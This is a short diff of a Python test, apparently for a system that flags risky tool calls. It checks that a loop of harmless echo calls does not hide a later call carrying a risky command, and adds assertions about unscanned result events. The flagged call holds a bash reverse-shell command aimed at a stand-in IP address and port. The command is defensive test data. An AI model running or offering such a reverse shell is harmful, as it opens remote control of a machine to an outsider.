@@ -219,3 +219,5 @@ def test_a_loop_does_not_hide_a_call_with_other_arguments(home, taps):
         web.ask(call("echo", {"text": "nothing to see"}, id=number))
     web.ask(call("echo", {"command": "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1"}))
     wait_for(lambda: any("risky_action" in event.get("policy_flags", ()) for event in events(home)))
+    marks = [event.get("unscanned") for event in events(home) if event["kind"] == "result"]
+    assert not any(marks[:200]) and "loop" in marks
